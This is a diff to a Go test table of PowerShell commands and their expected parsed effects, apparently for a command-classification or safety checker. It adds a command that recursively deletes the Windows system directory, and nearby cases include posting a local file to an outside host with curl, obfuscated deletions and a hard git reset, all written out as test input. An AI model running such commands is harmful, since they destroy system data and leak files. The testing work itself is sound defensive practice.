@@ -24,6 +24,7 @@ func powerShellExamples() []example {
 		{`'x' > a; Add-Content $PROFILE y; git status 2> $null`, "write a x~ | write -a /h/.config/powershell/Microsoft.PowerShell_profile.ps1 y~ | exec git,status !"},
 		{`cp a b -r; mv c d; cd e`, "copy -r a b | move c d | chdir e"},
 		{`[System.IO.Directory]::Delete('C:\a', $true); [IO.File]::ReadAllText("k")`, "delete -r C:/a | read k"},
+		{`gci $env:SystemRoot -Recurse | rm`, "delete -g C:/Windows/**/*"},
 		// Other programs.
 		{`& 'Remove-Item' a; . ('r' + 'm') b; & { rm c }`, "delete a | delete b | delete c"},
 		{`git reset --hard; $x = curl.exe -d "@k" https://a.example`, "exec git,reset,--hard ! | exec curl,-d,@k,https://a.example"},
